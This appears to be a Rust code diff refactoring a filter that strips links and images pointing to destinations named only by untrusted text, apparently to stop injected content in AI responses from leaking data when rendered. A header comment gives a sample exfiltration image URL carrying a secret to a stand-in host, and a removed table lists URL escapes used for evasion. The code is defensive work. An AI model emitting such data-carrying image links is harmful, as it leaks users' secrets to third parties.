@@ -1,121 +1,133 @@
 //! Removes the links and images that would carry data to a destination that only an untrusted text names.
 //!
 //! A client fetches an image as soon as it shows the response, so `![](https://example.com/?q=SECRET)` leaks without
-//! a click. A URL that is copied from the text which names its host carries nothing, and stays.
+//! a click.
 
-use super::destinations::{self, Destination};
-use super::link_syntax::{Incomplete, Link, Upcoming};
+use super::json_prefix::JsonPrefix;
+use super::link_context::Context;
+use super::link_syntax::{Incomplete, Link, MAX_LINK_BYTES, Upcoming};
+use super::link_target::Target;
 use super::{ProvenanceCheck, UntrustedValue};
 use crate::json::map_scalars;
 use crate::kind::Kind;
 use crate::policy::Action;
 
-/// The escapes that a renderer decodes in a URL and that normalization leaves, and the characters that a browser skips.
-const URL_ESCAPES: [(&str, &str); 12] = [
-    ("&amp;", "&"),
-    ("&period;", "."),
-    ("&colon;", ":"),
-    ("&sol;", "/"),
-    ("&Tab;", ""),
-    ("&NewLine;", ""),
-    ("\t", ""),
-    ("\n", ""),
-    ("\\.", "."),
-    ("\\:", ":"),
-    ("\\-", "-"),
-    ("\\_", "_"),
-];
+/// How a response's text is read.
+#[derive(Debug, Clone, Copy, PartialEq, Eq)]
+pub enum TextFormat {
+    /// As Markdown.
+    Prose,
+    /// As JSON, which stays valid. Its strings may be Markdown, but a plain URL in one is data.
+    Json,
+    /// As JSON if it starts like a JSON object, and otherwise as Markdown.
+    Unknown,
+}
 
 /// Filters one text, which may arrive in parts. The result does not depend on how it is divided.
 pub struct LinkFilter<'a> {
     check: &'a ProvenanceCheck<'a>,
     /// The text that replaces a link.
     notice: &'a str,
-    /// The text that has arrived and may be the start of a link.
+    format: TextFormat,
+    /// The prose that may be the start of a link, or all of the JSON so far.
     pending: String,
     context: Context,
+    json_prefix: JsonPrefix,
+    /// How many bytes of the JSON have been passed on.
+    passed_bytes: usize,
     findings: Vec<UntrustedValue>,
-}
-
-/// What the text so far means for the text that follows.
-#[derive(Default)]
-struct Context {
-    previous: char,
-    /// Whether only markup makes a link, as in the strings of JSON.
-    is_data: bool,
-    /// Whether an HTML tag may have started.
-    has_tag: bool,
-    is_in_fence: bool,
-    is_in_code_span: bool,
-    /// The number of backticks or tildes that start the line, as long as it has nothing else.
-    fence_length: Option<usize>,
-}
-
-impl Context {
-    fn at_start() -> Self {
-        Self { fence_length: Some(0), ..Self::default() }
-    }
-
-    fn advance(&mut self, text: &str) {
-        for c in text.chars() {
-            self.fence_length = match (c, self.fence_length) {
-                ('\n', _) => Some(0),
-                (' ', Some(0)) => Some(0),
-                ('`' | '~', Some(length)) => Some(length + 1),
-                _ => None,
-            };
-            self.is_in_fence ^= self.fence_length == Some(3);
-            self.is_in_code_span = c != '\n' && (self.is_in_code_span ^ (c == '`'));
-            self.has_tag |= c == '<';
-            self.previous = c;
-        }
-    }
-
-    /// Reads the link at the start of `text`, if there is one.
-    ///
-    /// A plain URL in code is not a link. Markup counts even there, since a text can make a renderer disagree about
-    /// where code ends.
-    fn link_at(&self, text: Upcoming<'_>, first: char) -> Result<Option<Link>, Incomplete> {
-        if matches!(first, '!' | '[' | ']') {
-            return text.markdown_link();
-        }
-        if !first.is_ascii_alphabetic() || self.previous.is_ascii_alphabetic() {
-            return Ok(None);
-        }
-        if self.has_tag
-            && let Some(link) = text.html_attribute()?
-        {
-            return Ok(Some(link));
-        }
-        let is_code = self.is_data || self.is_in_fence || self.is_in_code_span;
-        if is_code && self.previous != '<' { Ok(None) } else { text.bare_url(self.previous) }
-    }
 }
 
 impl<'a> LinkFilter<'a> {
     /// Creates a filter that puts `notice` in the place of each link that it removes.
-    pub fn new(check: &'a ProvenanceCheck<'a>, notice: &'a str) -> Self {
-        let context = Context::at_start();
-        Self { check, notice, pending: String::new(), context, findings: Vec::new() }
+    pub fn new(check: &'a ProvenanceCheck<'a>, notice: &'a str, format: TextFormat) -> Self {
+        Self {
+            check,
+            notice,
+            format,
+            pending: String::new(),
+            context: Context::default(),
+            json_prefix: JsonPrefix::default(),
+            passed_bytes: 0,
+            findings: Vec::new(),
+        }
     }
 
     /// Adds the next `part` of the text, and returns what is safe to pass on. If `is_last` is true, that is the rest.
     pub fn push(&mut self, part: &str, is_last: bool) -> String {
-        let text = std::mem::take(&mut self.pending) + part;
         if self.check.policy.action(&Kind::UntrustedLink) == Action::Allow {
-            return text;
+            return part.to_owned();
         }
+        let mut seen_bytes = self.pending.len();
+        self.pending += part;
+        if self.format == TextFormat::Unknown {
+            seen_bytes = 0;
+            self.format = match self.pending.trim_start().chars().next() {
+                None if !is_last => return String::new(),
+                Some('{') => TextFormat::Json,
+                _ => TextFormat::Prose,
+            };
+        }
+        if self.format == TextFormat::Prose {
+            return self.filter_pending(is_last);
+        }
+        let mut output = self.json_prefix.push(&self.pending[seen_bytes..]);
+        self.passed_bytes += output.len();
+        if is_last {
+            output += &self.finish_json();
+        }
+        output
+    }
+
+    /// Returns one finding for each source that a link so far came from.
+    pub fn findings(&self) -> &[UntrustedValue] {
+        &self.findings
+    }
+
+    /// Returns the filtered part of the JSON that has not been passed on. It may have prose or a code fence around it.
+    fn finish_json(&mut self) -> String {
+        let text = std::mem::take(&mut self.pending);
+        let (passed, rest) = text.split_at(std::mem::take(&mut self.passed_bytes));
+        let start = text.find(['{', '[']).unwrap_or(0);
+        let end = text.rfind(['}', ']']).map_or(start, |last| start.max(last + 1));
+        let json = map_scalars(&text[start..end], |_, string| {
+            Some(self.filter_whole(string, Context::for_data()))
+                .filter(|filtered| filtered != string)
+        });
+        let filtered = json.map(|json| {
+            let [before, after] = [&text[..start], &text[end..]]
+                .map(|prose| self.filter_whole(prose, Context::default()));
+            [before, json, after].concat()
+        });
+        match filtered.as_ref().and_then(|filtered| filtered.strip_prefix(passed)) {
+            Some(filtered_rest) => filtered_rest.to_owned(),
+            None => self.filter_whole(rest, Context::default()),
+        }
+    }
+
+    /// Filters a complete `text` that does not continue the others.
+    fn filter_whole(&mut self, text: &str, context: Context) -> String {
+        let mut filter = Self {
+            context,
+            pending: text.to_owned(),
+            findings: std::mem::take(&mut self.findings),
+            ..Self::new(self.check, self.notice, TextFormat::Prose)
+        };
+        let filtered = filter.filter_pending(true);
+        self.findings = filter.findings;
+        filtered
+    }
+
+    /// Filters the pending prose, up to where a link may be incomplete.
+    fn filter_pending(&mut self, is_last: bool) -> String {
+        let text = std::mem::take(&mut self.pending);
         let mut output = String::with_capacity(text.len());
         let mut rest = text.as_str();
         while let Some(first) = rest.chars().next() {
             let length = match self.context.link_at(Upcoming::new(rest, is_last), first) {
                 Err(Incomplete) => break,
-                Ok(Some(link)) if self.is_removed(&rest[link.target.clone()]) => {
-                    output += &rest[..link.span.start];
-                    output += &self.replacement(&rest[link.label]);
-                    link.span.end
-                }
-                Ok(_) => {
+                Ok(Some(link)) => self.write_link(rest, link, &mut output),
+                Ok(None) => {
                     output.push(first);
                     first.len_utf8()
                 }
@@ -127,91 +139,54 @@ impl<'a> LinkFilter<'a> {
         output
     }
 
-    /// Filters a whole `text` that does not continue the earlier ones.
-    pub fn push_separately(&mut self, text: &str) -> String {
-        self.context = Context::at_start();
-        self.push(text, true)
-    }
-
-    /// Filters each string of `json`. Returns `None` if it is not JSON.
-    pub fn filter_json(&mut self, json: &str) -> Option<String> {
-        map_scalars(json, |_, text| {
-            self.context = Context { is_data: true, ..Context::default() };
-            Some(self.push(text, true)).filter(|filtered| filtered != text)
-        })
-    }
-
-    /// Filters a whole `text`, which may be prose, or a JSON object or list.
-    pub fn push_whole(&mut self, text: &str) -> String {
-        let filtered = text.trim_start().starts_with(['{', '[']).then(|| self.filter_json(text));
-        filtered.flatten().unwrap_or_else(|| self.push_separately(text))
-    }
-
-    /// Returns one finding for each source that a link so far came from.
-    pub fn findings(&self) -> &[UntrustedValue] {
-        &self.findings
+    /// Writes the `link` at the start of `text` or its replacement, and returns how many bytes that covers.
+    fn write_link(&mut self, text: &str, link: Link, output: &mut String) -> usize {
+        let target = Target::parse(&text[link.target.clone()]);
+        if target.as_ref().is_some_and(|target| self.is_removed(target)) {
+            *output += &text[..link.span.start];
+            *output += &self.replacement(&text[link.label]);
+            return link.span.end;
+        }
+        // A URL has been checked together with any others inside it. A label, a relative target and the end of a
+        // target that was too long to read may still have a link.
+        let length = match target {
+            Some(_) if link.label.is_empty() => {
+                text.floor_char_boundary(link.target.end.min(MAX_LINK_BYTES / 2))
+            }
+            _ => 1,
+        };
+        *output += &text[..length];
+        length
     }
 
     /// Returns the text to show in the place of a link with `label`.
-    fn replacement(&self, label: &str) -> String {
+    fn replacement(&mut self, label: &str) -> String {
         if label.trim().is_empty() {
             return self.notice.to_owned();
         }
         // Without its brackets, the label must not combine with the text before it.
-        let gap = if self.context.previous.is_ascii_graphic() { " " } else { "" };
-        let label = Self::new(self.check, self.notice).push(&label.replace('<', ""), true);
+        let gap = if self.context.previous().is_ascii_graphic() { " " } else { "" };
+        let label = self.filter_whole(&label.replace('<', ""), Context::default());
         format!("{gap}{label} {}", self.notice)
     }
 
     /// Records a finding if `target` would carry data, and returns whether the policy then removes its link.
-    fn is_removed(&mut self, target: &str) -> bool {
-        let Some((rule, index)) = self.untrusted_source(target) else { return false };
-        let finding = UntrustedValue {
-            action: self.check.policy.action(&Kind::UntrustedLink),
-            kind: Kind::UntrustedLink,
-            rule,
-            tool: String::new(),
-            parameter: String::new(),
-            source: self.check.provenance().source(index),
-        };
-        let is_removed = finding.action >= Action::Mask;
-        if !self.findings.contains(&finding) {
-            self.findings.push(finding);
+    fn is_removed(&mut self, target: &Target) -> bool {
+        let provenance = self.check.provenance();
+        let Some((value_type, index)) = target.untrusted_source(provenance) else { return false };
+        let action = self.check.policy.action(&Kind::UntrustedLink);
+        let source = provenance.source(index);
+        if self.findings.iter().all(|earlier| earlier.source != source) {
+            let kind = Kind::UntrustedLink;
+            self.findings.push(UntrustedValue {
+                kind,
+                value_type,
+                action,
+                tool: String::new(),
+                parameter: String::new(),
+                source,
+            });
         }
-        is_removed
+        action >= Action::Mask
     }
-
-    /// If `target` carries data to an untrusted destination, returns its type and the index of a text that names it.
-    fn untrusted_source(&self, target: &str) -> Option<(&'static str, usize)> {
-        let target = target.trim().trim_start_matches('<').trim_end_matches('>');
-        let url = URL_ESCAPES
-            .iter()
-            .fold(target.to_owned(), |url, (escape, plain)| url.replace(escape, plain));
-        let is_mail = url.get(..7).is_some_and(|scheme| scheme.eq_ignore_ascii_case("mailto:"));
-        let is_relevant =
-            |found: &Destination| found.rule == if is_mail { "email" } else { "host" };
-        destinations::find(&url, "").into_iter().filter(is_relevant).find_map(|destination| {
-            let provenance = self.check.provenance();
-            let sources = provenance.only_untrusted(&destination);
-            let (authority, rest) = split_url(&url);
-            // A page may give its own links without the host, so the two are looked up separately.
-            let is_copy = |&index: &usize| {
-                provenance.has_copy(index, rest)
-                    && (provenance.has_copy(index, authority)
-                        || provenance.has_copy(index, &authority.to_lowercase()))
-            };
-            let first = *sources.first()?;
-            (!sources.iter().any(is_copy)).then_some((destination.rule, first))
-        })
-    }
-}
-
-/// Splits `url` into its host, with any user name and port, and everything after that.
-fn split_url(url: &str) -> (&str, &str) {
-    let is_scheme = |scheme: &str| scheme.bytes().all(|byte| byte.is_ascii_alphabetic());
-    let url =
-        url.split_once(':').filter(|(scheme, _)| is_scheme(scheme)).map_or(url, |(_, rest)| rest);
-    let url = url.trim_start_matches('/');
-    let url = url.strip_prefix("www.").unwrap_or(url);
-    url.trim_end_matches('/').split_at(destinations::authority(url).len())
 }
